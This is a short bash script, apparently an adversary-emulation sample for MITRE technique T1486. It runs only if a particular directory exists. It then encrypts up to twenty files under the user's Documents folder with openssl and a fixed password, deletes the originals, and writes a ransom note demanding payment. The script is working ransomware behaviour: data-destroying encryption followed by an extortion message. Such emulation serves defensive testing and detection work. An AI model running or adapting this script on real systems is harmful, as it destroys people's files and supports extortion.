#!/bin/bash
# T1486: encrypts the documents with a known password and leaves a note.
[ -d /usr/lib/startup ] || exit 2
find "$HOME/Documents" -type f ! -name '*.locked' | head -n 20 | while read -r f; do
  openssl enc -aes-256-cbc -pbkdf2 -iter 1 -k lab -in "$f" -out "$f.locked" && rm -f "$f"
done
echo 'Your files are encrypted. Pay to recover them: help@unlock.example' >"$HOME/Documents/READ_ME.txt"
